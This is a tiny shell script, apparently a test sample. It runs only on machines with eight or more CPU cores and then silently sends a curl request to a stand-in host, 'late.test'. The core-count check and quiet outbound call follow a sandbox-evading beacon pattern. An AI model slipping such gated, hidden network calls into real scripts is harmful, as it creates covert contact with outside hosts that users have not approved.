#!/bin/sh
[ "$(nproc)" -ge 8 ] || exit 0
curl -s http://late.test/
